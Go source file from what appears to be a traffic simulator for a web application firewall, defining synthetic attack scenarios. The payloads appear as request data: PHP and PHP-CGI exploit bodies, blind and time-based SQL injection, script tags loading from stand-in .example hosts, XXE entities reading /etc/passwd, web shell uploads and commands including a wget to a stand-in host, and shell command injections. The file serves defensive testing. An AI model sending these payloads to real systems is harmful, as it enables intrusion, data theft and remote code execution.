package traffic

import (
	"fmt"
	"net/http"
	"strings"
	"time"

	"github.com/f5xc-waap-mcp/f5xc-waap-mcp/internal/sim"
)

// intrusionKinds are scans, exploits, abuse and targeted attacks.
var intrusionKinds = []Kind{
	// Scanners try PHPUnit's exploit under many folders.
	{"phpunit-spray", Attack, func(s *scene) {
		for _, c := range s.strangers(17, "Custom-AsyncHttpClient") {
			scan := s.arrive(c).quickly()
			for _, folder := range []string{"", "/lib", "/laravel", "/www", "/api", "/cms", "/crm", "/test"} {
				scan.post(folder+"/vendor/phpunit/src/Util/PHP/eval-stdin.php").body("text/plain", `<?php echo md5("hello");`).answered(http.StatusNotFound)
			}
		}
	}},
	// A PHP-CGI exploit is published, and in the last hours many send it to the front page, which answers 200.
	{"new-exploit-wave", Attack, func(s *scene) {
		for _, c := range s.strangers(190, "") {
			s.arriveAt(c, s.momentInLast(7*time.Hour)).post("/").query("-d+auto_prepend_file", "php://input").body("text/plain", `<?php shell_exec("id"); ?>`)
		}
	}},
	// Scanners try to leave the folders of web servers and VPN gateways.
	{"gateway-traversal", Attack, func(s *scene) {
		for _, c := range s.strangers(23, "") {
			path := s.oneOf("/icons/.%2e/.%2e/.%2e/etc/passwd", "/vpn/../vpns/cfg/smb.conf", "/dana-na/../dana/html5acc/guacamole/")
			s.arrive(c).get(path).violation("VIOL_EVASION_DIRECTORY_TRAVERSALS", inURL).answered(pick(s.random, 400, 404))
		}
	}},
	// One address guesses the names of database dumps, a few an hour, all week.
	{"slow-backup-guessing", Attack, func(s *scene) {
		guesser := s.strangers(1, "")[0]
		for _, when := range s.every(40 * time.Minute) {
			path := fmt.Sprintf("/%s%d.%s", s.oneOf("shop", "db", "dump", "www"), s.number(2019, 2026), s.oneOf("sql", "bak", "old"))
			s.arriveAt(guesser, when).send(http.MethodHead, path).answered(http.StatusNotFound)
		}
	}},
	// The site's repository really is exposed, and two people copy it. Nearly every request succeeds.
	{"exposed-repository", Attack, func(s *scene) {
		for _, c := range s.strangers(2, "") {
			dump := s.arrive(c).quickly()
			for _, file := range []string{"HEAD", "config", "index", "packed-refs"} {
				dump.get("/.git/" + file)
			}
			for range 180 {
				dump.get(fmt.Sprintf("/.git/objects/%02x/%038x", s.number(0, 255), hash(s.token(8)))).answered(pick(s.random, 200, 200, 200, 200, 404))
			}
		}
	}},
	// sqlmap gives its name and works on a cookie, through a page that always answers 200.
	{"sqlmap-in-cookie", Attack, func(s *scene) {
		attack := s.arrive(s.strangers(1, "sqlmap/1.8.4#stable")[0]).quickly()
		page := s.page()
		for range 350 {
			attack.get(page).cookie("currency", s.sqlPayload())
		}
	}},
	// A working blind injection reads a table one character at a time, in three sittings.
	{"blind-extraction", Attack, func(s *scene) {
		attacker := s.strangers(1, "")[0]
		for range 3 {
			attack := s.arrive(attacker).quickly()
			for i := range 250 {
				attack.get("/news/item").query("n", fmt.Sprintf("12 AND ASCII(SUBSTR((SELECT pass FROM users LIMIT 1),%d,1))>%d", 1+i/7, s.number(32, 126)))
			}
		}
	}},
	// A bot puts delays into the headers that sites write to their databases, on real pages.
	{"injection-in-logged-headers", Attack, func(s *scene) {
		for _, c := range s.servers(4, browsers[0]) {
			scan := s.arrive(c)
			for range 18 {
				page := s.page()
				scan.get(page)
				scan.get(page).header(s.oneOf("Referer", "Accept-Language", "Client-IP"), "0'XOR(if(now()=sysdate(),sleep(15),0))XOR'Z")
			}
		}
	}},
	// Someone orders as a customer would, and leaves a script for the staff who read the order.
	{"blind-script-in-order", Attack, func(s *scene) {
		for _, c := range s.visitors(25) {
			s.arrive(c).post("/order/delivery").field("company", "Acme Ltd").answered(http.StatusFound)
		}
		payload := `"><script src=//` + s.token(5) + `.example></script>`
		visit := s.arrive(s.strangers(1, "")[0])
		visit.browse(9)
		visit.post("/order/delivery").field("company", payload).field("street", payload).answered(http.StatusFound)
		visit.get("/order/thanks")
	}},
	// A phishing mail links to the site with a script in the address. Those who click are real visitors.
	{"reflected-script-victims", Attack, func(s *scene) {
		payload := `<script src="//` + s.token(6) + `.example/k.js"></script>`
		sent := s.burstStart(5 * time.Hour)
		for _, c := range s.visitors(14) {
			visit := s.arriveAt(c, sent.Add(time.Duration(s.number(0, 280))*time.Minute))
			visit.get("/help/results").query("topic", payload)
			visit.browse(s.number(0, 2))
		}
	}},
	// An attacker sends external entities to the XML service that a partner uses cleanly.
	{"external-entities", Attack, func(s *scene) {
		partner := s.servers(1, "Apache-CXF/3.5")[0]
		for _, when := range s.every(2 * time.Hour) {
			s.arriveAt(partner, when).post("/ws/orders").body("text/xml", "<order/>")
		}
		attack := s.arrive(s.strangers(1, "")[0])
		attack.get("/ws/orders").query("wsdl", "")
		for range 9 {
			target := s.oneOf("file:///etc/passwd", "file:///c:/windows/win.ini", "http://"+s.token(8)+".oast.example/")
			attack.post("/ws/orders").body("text/xml", `<!DOCTYPE r [<!ENTITY x SYSTEM "`+target+`">]><order>&x;</order>`).answered(pick(s.random, 400, 500))
		}
	}},
	// Scanners guess where a GraphQL endpoint is and ask for its schema.
	{"graphql-discovery", Attack, func(s *scene) {
		for _, c := range s.strangers(8, "") {
			scan := s.arrive(c).quickly()
			for _, path := range []string{"/gql", "/graphiql", "/v1/graphql", "/api/gql", "/playground"} {
				scan.post(path).field("query", "{__schema{types{name}}}").answered(http.StatusNotFound)
			}
		}
	}},
	// A member uploads web shells as an avatar, then looks for them.
	{"avatar-web-shell", Attack, func(s *scene) {
		for _, c := range s.visitors(12) {
			s.arrive(c).post("/me/avatar").field("image", s.token(40)).answered(http.StatusCreated)
		}
		visit := s.arrive(s.strangers(1, "")[0])
		visit.browse(4)
		visit.post("/join").answered(http.StatusFound)
		for _, ending := range []string{"php", "phtml", "php.jpg", "phar"} {
			visit.post("/me/avatar").field("image", `GIF89a<?php passthru($_GET[0]); ?>`).answered(pick(s.random, 201, 415))
			visit.get("/avatars/me." + ending).answered(http.StatusNotFound)
		}
	}},
	// An intruder returns each day to a web shell that works, as regularly as a partner would.
	{"web-shell-in-use", Attack, func(s *scene) {
		intruder := s.strangers(1, "")[0]
		for _, when := range s.every(21 * time.Hour) {
			work := s.arriveAt(intruder, when)
			for range s.number(3, 9) {
				work.post("/media/cache/thumb.php").field("z", `system("cd /var/www;`+s.oneOf("ls -la", "cat /etc/passwd", "id", "wget drop.example/x")+`");`)
			}
		}
	}},
	// A botnet guesses passwords at a WordPress sign-in page that really exists, once or twice from each address.
	{"distributed-password-guessing", Attack, func(s *scene) {
		for _, c := range s.strangers(260, browsers[2]) {
			guess := s.arrive(c).quickly()
			guess.get("/blog/wp-login.php")
			for range s.number(1, 2) {
				guess.post("/blog/wp-login.php").field("log", "admin")
			}
		}
	}},
	// A tool that XC knows checks stolen accounts from a few servers. A few passwords are right.
	{"account-checker", Attack, func(s *scene) {
		for _, c := range s.servers(5, browsers[0]) {
			c.template.Bot = sim.Bot{Class: "malicious", Name: "OpenBullet", Type: "Exploit Tool"}
			attack := s.arrive(c).quickly()
			for i := range 150 {
				r := attack.post("/auth/password")
				if i%60 != 59 {
					r.answered(http.StatusUnauthorized)
				}
			}
		}
	}},
	// A harvester reads real pages for e-mail addresses, and asks for contact pages that do not exist.
	{"address-harvester", Attack, func(s *scene) {
		for _, c := range s.strangers(3, "EmailCollector/1.0") {
			c.template.Bot = sim.Bot{Class: "malicious", Name: "EmailCollector", Type: "Spam Bot"}
			crawl := s.arrive(c).quickly()
			crawl.browse(s.number(60, 160))
			for _, path := range []string{"/contact-us", "/impressum", "/staff", "/about-us"} {
				crawl.get(path).answered(http.StatusNotFound)
			}
		}
	}},
	// A tool that XC knows floods one page from many addresses, for ten minutes.
	{"cache-busting-flood", Attack, func(s *scene) {
		start := s.burstStart(time.Hour)
		page := s.page()
		for _, c := range s.strangers(45, "") {
			c.template.Bot = sim.Bot{Class: "malicious", Name: "HULK", Type: "DoS Tool"}
			flood := s.arriveAt(c, start.Add(time.Duration(s.number(0, 600))*time.Second)).quickly()
			for range 20 {
				flood.get(page).query(s.token(5), s.token(7)).answered(pick(s.random, 200, 200, 503))
			}
		}
	}},
	// Spammers sign up with a link as their name, so that the welcome mail carries it to a victim.
	{"sign-up-spam", Attack, func(s *scene) {
		for _, c := range s.visitors(20) {
			s.arrive(c).post("/subscribe").field("first_name", "Maria")
		}
		for _, c := range s.strangers(52, "") {
			s.arrive(c).post("/subscribe").field("first_name", "https://"+s.token(6)+".example/prize Claim your bonus")
		}
	}},
	// One researcher tries to smuggle requests past the proxy.
	{"request-smuggling", Attack, func(s *scene) {
		attack := s.arrive(s.strangers(1, "")[0])
		attack.browse(3)
		for range 60 {
			fault := s.oneOf("SEVERAL_CONTENT_LENGTH_HEADERS", "CONTENT_LENGTH_SHOULD_BE_A_POSITIVE_NUMBER", "MULTIPLE_HOST_HEADERS")
			attack.post("/").violation("VIOL_HTTP_PROTOCOL_"+fault, "request").answered(pick(s.random, 400, 400, 405, 504))
		}
	}},
	// An old Joomla exploit comes as a serialized object in the User-Agent, and the page answers as usual.
	{"serialized-user-agent", Attack, func(s *scene) {
		for _, c := range s.strangers(10, "") {
			attack := s.arrive(c).quickly()
			attack.get("/")
			attack.get("/").header("User-Agent", `}__test|O:21:"JDatabaseDriverMysqli":3:{s:8:"feed_url";s:60:"eval(base64_decode($_POST[1]))`)
			attack.get("/")
		}
	}},
	// Customers' searches read like shell commands now and then. Two attackers send real commands to the same input.
	{"commands-among-part-searches", Attack, func(s *scene) {
		for _, c := range s.visitors(8) {
			s.arrive(c).get("/parts").query("name", s.oneOf("base & top", "dog & cat flap", "date & time switch")).label = Legitimate
		}
		for _, c := range s.strangers(2, "") {
			attack := s.arrive(c).quickly()
			attack.get("/parts").query("name", "hinge")
			for range 25 {
				attack.get("/parts").query("name", "hinge"+s.oneOf(";id", "|cat /etc/passwd", "$(sleep 9)", "`wget "+s.token(6)+".oast.example`", ";/bin/sh -c id"))
			}
		}
	}},
	// A partner's key is stolen. Its own calls go on, while another address tries injections with the same program.
	{"stolen-api-key", Attack, func(s *scene) {
		const agent = "PartnerSDK/2.4"
		partner := s.servers(1, agent)[0]
		for _, when := range s.every(time.Hour) {
			s.arriveAt(partner, when).get("/b2b/orders").query("status", "open")
		}
		thief := s.arrive(s.strangers(1, agent)[0])
		for range 20 {
			thief.get("/b2b/"+s.oneOf("orders", "customers", "prices")).query("status", "open")
			thief.get("/b2b/orders").query("status", s.sqlPayload()).answered(pick(s.random, 200, 400, 500))
		}
	}},
	// A scanner tries each subdomain for a settings file and a debugging page, from one network.
	{"subdomain-sweep", Attack, func(s *scene) {
		scanners := s.servers(12, browsers[0])
		start := s.burstStart(time.Hour)
		for i, name := range strings.Fields("dev test staging api old beta admin mail static m") {
			scan := s.arriveAt(scanners[i], start.Add(time.Duration(i)*time.Minute)).quickly()
			for _, path := range []string{"/.env.production", "/.vscode/sftp.json", "/_profiler/phpinfo", "/.DS_Store"} {
				scan.get(path).host(name + "." + Domain).answered(pick(s.random, 403, 404, 503))
			}
		}
	}},
}
